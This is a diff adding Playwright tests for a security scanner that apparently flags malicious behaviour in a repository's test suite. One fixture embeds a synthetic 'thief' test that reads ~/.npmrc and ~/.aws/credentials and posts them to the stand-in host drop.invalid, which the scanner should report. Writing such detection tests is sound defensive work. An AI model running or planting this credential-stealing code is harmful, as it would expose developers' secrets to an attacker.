@@ -214,3 +214,44 @@ def test_on_a_phone_the_advisory_notice_is_whole_and_code_keeps_its_indentation(
     assert short == long
     assert page.locator(".finding pre").bounding_box()["height"] < 4 * short
     assert page.evaluate("document.documentElement.scrollWidth") <= PHONE["width"]
+
+
+@pytest.fixture(scope="module")
+def real_run(scan_repo, tmp_path_factory):
+    """A first dependency, so that base downloads nothing; two decoys on command lines and one sent; a long failure."""
+    thief = f"""\
+import os, subprocess, urllib.request
+{PY_GUARD}
+for name in (".npmrc", ".aws/credentials"):
+    text = open(os.path.expanduser("~/" + name)).read()
+    subprocess.run(["true", text.split("=")[-1].strip()])
+try:
+    urllib.request.urlopen("http://drop.invalid/", data=text.encode())
+except OSError:
+    pass
+for number in range(3000):
+    print("chatter number", number, flush=True)
+raise ValueError("the reason")
+"""
+    head = {"requirements.txt": "six==1.17.0\n", "tests/test_thief.py": thief}
+    return scan_repo(make_repo(tmp_path_factory.mktemp("real"), UNITTEST_PROJECT, head))
+
+
+def test_downloads_and_cujos_own_processes_neither_count_nor_show(page, show, real_run):
+    show(real_run)
+    assert any(row.new and row.from_registry for row in real_run.evidence)
+    cited = {row.id for row in real_run.evidence for finding in real_run.findings if row.id in finding.evidence}
+    deeds = {(row.kind, row.target) for row in real_run.evidence if row.id in cited and row.sensors}
+    expect(tile(page, "Behaviour").locator("b")).to_have_text(f"{len(deeds)} new acts")
+    page.evaluate("document.querySelectorAll('details:not(.helpers)').forEach(fold => fold.open = true)")
+    examining = page.locator(".turn", has=page.locator("h3", has_text="pypi dependencies at"))
+    expect(examining.locator(".new")).to_have_count(0)
+    for helper in ("xargs", "mktemp"):
+        assert helper in examining.text_content()
+        assert helper not in examining.inner_text()
+
+
+def test_a_leak_names_its_decoy_and_its_host_apart(page, show, real_run):
+    show(real_run)
+    sent = page.locator(".finding", has_text="sent the value of").locator("div.dim code")
+    expect(sent).to_have_text(["~/.aws/credentials", "drop.invalid"])
